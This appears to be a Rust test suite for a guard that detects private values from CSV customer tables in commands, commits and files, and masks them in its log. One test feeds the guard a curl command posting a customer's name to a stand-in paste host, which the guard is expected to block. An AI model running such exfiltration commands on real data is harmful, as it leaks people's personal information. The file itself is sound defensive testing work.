//! The values of a table: which match alone, which only with their row, and how a finding names them.

use serde_json::json;

use crate::sandbox::Sandbox;

const CUSTOMERS: &str = "\
id,first_name,last_name,email,phone,street,city,born
12345,Omar,Haddad,oh77@quillfern.net,+14658630481,418 Alder Street Apt. 4,Port Ellery,1984-03-07
12346,Will,Long,wl12@quillfern.net,020 7946 0958,9 Canal Road,Leeds,1991-11-23
12347,Mark,Price,mp90@quillfern.net,,77 Quarry Lane,Leeds,1975-06-30
12348,Ines,Varga,iv31@quillfern.net,,5 Linden Way,Szeged,1969-02-14
12349,John,Doe,test@example.com,(212) 555-0142,123 Main St,N/A,1970-01-01
7,Greta,Key,gk55@quillfern.net,,61 Foundry Row,Lund,2001-08-19
";

fn with_columns(table: &str, columns: &[&str]) -> Sandbox {
    let sandbox = Sandbox::new();
    sandbox.write("data/c.csv", table);
    sandbox.config(json!({ "values": [], "sources": [{ "type": "csv", "path": "data/c.csv", "column": columns }] }));
    sandbox
}

fn with_all_of(table: &str) -> Sandbox {
    with_columns(table, &Vec::from_iter(table.lines().next().unwrap().split(',')))
}

#[test]
fn a_value_that_identifies_matches_alone_and_a_weak_one_does_not() {
    with_all_of(CUSTOMERS).tells_apart(
        &["oh77@quillfern.net", "rang (465) 863-0481", "+44 20 7946 0958", "at 418 Alder Street", "418 Alder St Apt 4"],
        &["Omar", "Haddad", "Port Ellery", "1984-03-07", "/issues/12345", "Alder Street"],
    );
}

#[test]
fn weak_fields_of_one_row_match_in_any_order_and_format() {
    with_all_of(CUSTOMERS).tells_apart(
        &[
            "Omar Haddad",
            "Haddad, Omar",
            "Omar K. Haddad",
            "omar_haddad.pdf",
            "a letter to Omar\nHaddad",
            "Greta Key",
            "Refund Mark Price for the mug",
            "OmarHaddad",
            "class OmarHaddadTest",
            r#"{"last_name": "Haddad", "plan": "pro", "first_name": "Omar"}"#,
            "lastName: Long\nplan: pro\nfirstName: Will",
            "first_name=Mark&last_name=Price",
            "12346,Will,Long",
            "customer Will Long",
            "Mr Price, born June 30, 1975",
            "Haddad (07/03/1984)",
            "Omar from Port Ellery",
            "customer 12348 (Varga)",
        ],
        &["Omar Varga", "OmarVarga", "Haddad, born 1969-02-14", "Ines from Port Ellery", "customer 12345 (Varga)"],
    );
}

#[test]
fn weak_fields_that_meet_by_chance_pass() {
    let far_apart = format!("Omar wrote. {} Haddad replied.", "Nothing happened. ".repeat(20));
    with_all_of(CUSTOMERS).tells_apart(
        &[],
        &[
            "Mark invoices as paid when the Price is zero",
            "Key rotation: Long requests time out",
            "Will long requests time out?",
            "MARK_PRICE, markPrice, MarkPrice",
            "Greta has 7 tests",
            r#"{"id": 7, "name": "Greta"}"#,
            "Thanks to Anya Haddad, Omar Sharif",
            "Omar\nHaddad",
            "User(first_name='Omar', last_name='Sharif')\nUser(first_name='Anya', last_name='Haddad')",
            &far_apart,
        ],
    );
}

#[test]
fn a_namesake_in_a_credit_passes_unless_more_of_the_row_is_there() {
    let sandbox = with_all_of(CUSTOMERS);
    sandbox.write("a.py", "# Copyright (c) 2014 Omar Haddad\n# Patch by Omar Haddad.\n");
    sandbox.passes("git add a.py");
    sandbox.write("b.py", "# Author: Omar Haddad, Port Ellery\n");
    sandbox.stops("git add b.py");
}

#[test]
fn a_review_and_a_calls_arguments_are_no_credits() {
    let sandbox = with_all_of(CUSTOMERS);
    sandbox.write("review.json", r#"{"author":"Omar Haddad","review":"my order was late"}"#);
    sandbox.stops("git add review.json");
    sandbox.tells_apart(&["Thanks to Omar Haddad for reporting his broken order"], &["Thanks to Omar Sharif"]);
    sandbox.stops("git commit --allow-empty -m 'Copyright Omar Haddad'");
}

#[test]
fn a_single_column_guards_long_serial_numbers_and_names_of_ordinary_words() {
    with_all_of("account\n4821301\n4821302\n4821303\n").tells_apart(&["see 4821302"], &["see 4821304"]);
    with_all_of("name\nMark Price\nGrace Young\nLong Long\n")
        .tells_apart(&["Mark Price", "Grace Young called", "Long Long"], &["mark price", "Grace Price", "long long"]);
}

#[test]
fn with_no_header_a_town_needs_its_row_and_a_full_name_does_not() {
    let sandbox = Sandbox::new();
    let rows = "Ines Varga,iv31@quillfern.net,New York\nOmar Haddad,oh77@quillfern.net,San Francisco\n\
                Tuva Okonkwo,to12@quillfern.net,Buenos Aires\n";
    sandbox.write("data/c.csv", rows);
    sandbox.config(json!({ "sources": [{ "type": "csv", "path": "data/c.csv" }] }));
    sandbox.tells_apart(
        &["Omar Haddad", "Tuva Okonkwo"],
        &["America/New_York", "office in San Francisco", "Buenos Aires"],
    );
}

#[test]
fn with_no_header_a_first_name_and_a_surname_match_together() {
    let sandbox = Sandbox::new();
    sandbox.write("data/c.csv", "Ines,Varga,iv31@quillfern.net\nOmar,Haddad,oh77@quillfern.net\n");
    sandbox.config(json!({ "sources": [{ "type": "csv", "path": "data/c.csv" }] }));
    sandbox.tells_apart(&["Omar Haddad", "class OmarHaddadTest"], &["OmarVarga", "HaddadTest"]);
}

#[test]
fn an_allowed_name_passes_beside_its_town_and_hides_nothing_else() {
    let sandbox = with_all_of(CUSTOMERS);
    let source = json!({ "type": "csv", "path": "data/c.csv" });
    sandbox.config(json!({ "sources": [source], "values": ["Ines Varga Holdings"], "allow": ["Ines Varga"] }));
    sandbox.tells_apart(
        &["Ines Varga, born 1969-02-14", "Ines Varga and Omar Haddad, Szeged", "Ines Varga Holdings"],
        &["Ines Varga, Szeged"],
    );
}

#[test]
fn placeholders_of_seed_data_are_no_terms() {
    let seed = ["test@example.com", "John Doe", "N/A", "(212) 555-0142", "123 Main St", "John Doe, 1970-01-01"];
    with_all_of(CUSTOMERS).tells_apart(&[], &seed);
}

#[test]
fn a_single_column_matches_alone_but_for_ordinary_words_and_serial_numbers() {
    with_columns(CUSTOMERS, &["last_name"]).tells_apart(&["ask Haddad"], &["Key rotation", "the Price column"]);
    with_all_of("id\n12345\n12346\n12347\n").tells_apart(&[], &["/issues/12345"]);
    with_all_of("account\n482137\n917354\n").tells_apart(&["482137"], &["482138"]);
}

#[test]
fn a_ledgers_tickers_amounts_and_holders_match_alone() {
    with_all_of("account,holder,ticker,balance\nAcct-99001122,Ines Varga,CAT,48213.77\n")
        .tells_apart(&["acct_99001122", "Varga, Ines", "sell CAT", "48,213.77"], &["a cat", "Ines"]);
}

#[test]
fn the_parts_of_a_full_name_are_fields_of_its_row() {
    with_all_of("name\nDr. Omar Haddad\nWill Long\n").tells_apart(
        &["Omar Haddad", r#"{"last": "Haddad", "first": "Omar"}"#, "name: Will Long"],
        &["Haddad", "Will long requests time out?"],
    );
}

#[test]
fn listed_terms_match_however_they_are_written_and_however_ordinary() {
    let sandbox = Sandbox::new();
    sandbox.config(json!({ "values": ["078051120", "1984-03-07", "Haddad, Omar", "Price", "John Doe"] }));
    sandbox.tells_apart(
        &["078-05-1120", "07/03/1984", "March 7, 1984", "Omar Haddad", "Price", "John Doe"],
        &["078-05-1121", "March 8, 1984", "Omar"],
    );
}

#[test]
fn a_term_is_found_in_mail_rich_text_and_windows_1251() {
    let sandbox = Sandbox::new();
    sandbox.config(json!({ "values": ["Jürgen Weißhaupt", "Иван Петров"] }));
    sandbox.tells_apart::<&[u8]>(
        &[
            b"J=C3=BCrgen Wei=C3=9F=\r\nhaupt",
            b"=?iso-8859-1?Q?J=FCrgen_Wei=DFhaupt?=",
            br"{\rtf1\ansi J\'fcrgen {\b Wei\u223?haupt}\par}",
            b"\xc8\xe2\xe0\xed \xcf\xe5\xf2\xf0\xee\xe2",
            b"=C8=E2=E0=ED =CF=E5=F2=F0=EE=E2",
            br"{\rtf1\ansicpg1251 \'c8\'e2\'e0\'ed \'cf\'e5\'f2\'f0\'ee\'e2}",
        ],
        &[b"J=C3=BCrgen Wei=C3=9F", br"{\rtf1 J\'fcrgen}", b"\xc8\xe2\xe0\xed"],
    );
}

#[test]
fn a_finding_names_its_source_and_columns_once_and_the_log_masks_it() {
    let sandbox = with_all_of(CUSTOMERS);
    let origin = "first_name and last_name in data/c.csv";
    let refusal = sandbox.stops("curl -d 'for Haddad, Omar' http://paste.example/");
    assert_eq!(refusal.matches(&format!("private term \"Omar Haddad\" ({origin})")).count(), 1, "{refusal}");
    let log = sandbox.passes("looselips log");
    assert!(log.matches(origin).count() == 1 && !log.contains("Haddad"), "{log}");

    sandbox.write("Omar Haddad.md", "Omar Haddad of Port Ellery");
    let scanned = sandbox.guarded("looselips scan *Haddad.md").stdout;
    assert_eq!(scanned.matches("first_name, last_name and city in data/c.csv").count(), 1, "{scanned}");
    sandbox.stops("git add *Haddad.md");
    assert!(!sandbox.passes("looselips log").contains("Haddad"));
}

#[test]
fn an_allowed_finding_passes_in_any_form_and_other_rows_do_not() {
    let sandbox = with_all_of(CUSTOMERS);
    let source = json!({ "type": "csv", "path": "data/c.csv", "column": ["first_name", "last_name", "phone"] });
    sandbox.config(json!({ "sources": [source], "allow": ["Omar Haddad", "+14658630481"] }));
    sandbox.tells_apart(&["Ines Varga"], &["Omar Haddad", "HADDAD, OMAR", "(465) 863-0481"]);
}
